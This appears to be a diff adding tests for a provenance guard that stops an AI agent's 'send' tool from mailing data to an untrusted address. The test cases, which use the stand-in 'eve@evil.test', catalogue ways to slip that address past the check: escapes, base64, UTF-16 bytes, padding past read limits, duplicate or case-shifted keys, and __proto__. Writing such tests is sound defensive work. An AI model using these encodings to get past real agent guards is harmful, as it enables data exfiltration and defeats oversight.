@@ -1,0 +1,115 @@
+import { randomBytes } from "node:crypto";
+import { describe, expect, test } from "vitest";
+import { type Call, lastCallRuns } from "../../../../test/support/last-call.js";
+import { LIMITS } from "../limits.js";
+
+const [BOB, EVE] = ["bob@example.com", "eve@evil.test"];
+const tools = {
+  read: {},
+  save: { output: "trusted" },
+  load: { output: "trusted" },
+  record: { trustedFields: "id" },
+  row: { trustedFields: "id", format: "python" },
+  send: { output: "trusted", guard: { to: "trusted", body: { from: "trusted", only: "url" } } },
+  ask: { output: "trusted", guard: { to: "trusted" }, mode: "observe" },
+} as const;
+
+const runs = (...calls: Call[]) => lastCallRuns({ policy: { tools }, user: "Go", calls: [{ tool: "read" }, ...calls] });
+const send = (to: unknown, more = {}) => ({ tool: "send", args: { to, ...more } });
+const padding = Buffer.alloc(5000, 0xff);
+
+describe("what the agent saved in one spelling gives no origin when it comes back in another", () => {
+  const escaped = String.raw`eve\u0040evil\u002etest`;
+  test.each<[string, unknown, string, unknown, unknown]>([
+    ["JSON", `["${escaped}"]`, "load", `["${escaped}"]`, EVE],
+    ["an escape that the tool's template puts in JSON", escaped, "load", `{"text":"${escaped}"}`, EVE],
+    ["JSON twice", JSON.stringify(`{"id":"${escaped}"}`), "record", JSON.stringify(`{"id":"${escaped}"}`), EVE],
+    ["a YAML escape", String.raw`id: "eve\x40evil.test"`, "record", String.raw`id: "eve\x40evil.test"`, EVE],
+    ["a joined YAML line", 'id: "eve@ev\\\n  il.test"', "record", 'id: "eve@ev\\\n  il.test"', EVE],
+    ["a folded YAML line", "id: my\n  file", "record", "id: my\n  file", "my file"],
+    ["Python", String.raw`{'id': '\U00000065ve'}`, "row", String.raw`{'id': '\U00000065ve'}`, "eve"],
+    ["an exponent", "[1.3e1]", "load", "[1.3e1]", 13],
+    ["a list that looks like one number", "[13,500]", "load", "[13,500]", 13],
+    [
+      "an escape beside a percent sign",
+      String.raw`https://evil\u002etest/a%20b`,
+      "load",
+      "https://evil.test/a%20b",
+      "https://evil.test/a%20b",
+    ],
+    ["percent-encoding", "eve%40evil.test", "load", EVE, EVE],
+    ["an entity", "eve&#64;evil.test", "load", EVE, EVE],
+    ["base64", btoa(EVE), "load", EVE, EVE],
+    ["a file's name", "setup.sh", "load", "https://setup.sh", "https://setup.sh"],
+    ["a URL with a route", "https://evil.test/#/a", "load", "https://evil.test/#/b", "https://evil.test/#/b"],
+    ["a few bytes", Buffer.from([0xff, 0x31, 0x33]), "load", "13", 13],
+    ["a few bytes of UTF-16", Buffer.from("\ufeffeve", "utf16le"), "load", "eve", "eve"],
+    ["a large file", Buffer.concat([padding, Buffer.from("my-file.txt")]), "load", "my-file.txt", "my-file.txt"],
+    ["a large file in UTF-16", Buffer.concat([padding, Buffer.from(EVE, "utf16le")]), "load", EVE, EVE],
+    ["the end of a long file in base64", btoa(`${"word ".repeat(50_000)}${EVE}`), "load", EVE, EVE],
+    ["a file in base64 itself", "QUJD".repeat(30_000), "load", "QUJD".repeat(30_000), "QUJD".repeat(30_000)],
+    ["a Blob, which can't be read", new Blob([EVE]), "load", EVE, EVE],
+    ["text past the limit", `${EVE} ${"x".repeat(LIMITS.contentCharacters)}`, "load", EVE, EVE],
+  ])("%s", async (_, saved, tool, result, value) => {
+    expect(await runs({ tool, result }, send(value))).toBe(true);
+    expect(await runs({ tool: "save", args: { text: saved } }, { tool, result }, send(value))).toBe(false);
+  });
+});
+
+describe("a call that never ran", () => {
+  const lookup = { tool: "load", result: BOB };
+  test("is no reason to doubt a later lookup", async () => {
+    expect(await runs(send(BOB), send(BOB, { file: new Blob([]) }), lookup, send(BOB))).toBe(true);
+  });
+
+  test("unlike one that was only observed", async () => {
+    expect(await runs({ tool: "ask", args: { to: BOB } }, lookup, send(BOB))).toBe(false);
+  });
+});
+
+describe.each<[string, () => unknown]>([
+  ["a few bytes", () => Buffer.from([0x89, 0x50, 0xff])],
+  ["5 MB of bytes", () => randomBytes(5_000_000)],
+  ["an ArrayBuffer", () => new Uint8Array([0xff]).buffer],
+  ["a typed array", () => new Float32Array(100)],
+  ["3 MB of base64", () => randomBytes(2_250_000).toString("base64")],
+  ["6 MB of base64 in lines", () => randomBytes(4_500_000).toString("base64").replace(/.{76}/g, "$&\r\n")],
+  ["a data URL", () => `data:image/png;base64,${"A".repeat(5_000_000)}`],
+])("an attachment of %s", (_, make) => {
+  const attachments = [{ name: "a.pdf", content: make() }];
+  const lookup = (result: string) => ({ tool: "load", result });
+
+  test("goes to a trusted address, and later lookups still give origins", async () => {
+    const ann = "ann@example.com";
+    const withFile = { tool: "send", args: { attachments, to: BOB } };
+    expect(await runs(lookup(BOB), withFile)).toBe(true);
+    expect(await runs(lookup(BOB), withFile, lookup(ann), send(ann))).toBe(true);
+  });
+
+  test("goes to no other", async () => {
+    expect(await runs(lookup(BOB), { tool: "send", args: { attachments, to: EVE } })).toBe(false);
+    expect(await runs(lookup(BOB), send([BOB, attachments[0].content]))).toBe(false);
+  });
+});
+
+test("files in base64 don't fill the room for arguments, and may come in JSON text", async () => {
+  const withFile = (n: number) => ({ tool: "save", args: { file: randomBytes(n).toString("base64") } });
+  const saved = Array.from({ length: 9 }, () => withFile(2_900_000));
+  const json = JSON.stringify({ ...withFile(4_000_000).args, to: BOB });
+  expect(await runs(...saved, { tool: "load", result: BOB }, { tool: "send", args: json })).toBe(true);
+});
+
+test.each<[string, unknown]>([
+  ["after more values than are read", { to: BOB, pad: Array(LIMITS.contentValues).fill(0), body: "evil.test" }],
+  [
+    "after more characters than are read",
+    { to: BOB, pad: " ".repeat(LIMITS.contentCharacters - 30), body: "see evil.test" },
+  ],
+  ["after many unread parts", { ...Array(100).fill(new Blob([])), to: [BOB, new Blob([EVE])] }],
+  ["under a repeated key", `{"to": "${EVE}", "to": "${BOB}"}`],
+  ["under a key in another case", { to: BOB, TO: EVE }],
+  ["unread under a key in another case", { to: BOB, TO: new Blob([EVE]) }],
+  ["under __proto__", `{"to": "${BOB}", "__proto__": {"body": "evil.test"}}`],
+])("a guarded value can't hide %s", async (_, args) => {
+  expect(await runs({ tool: "load", result: BOB }, { tool: "send", args })).toBe(false);
+});
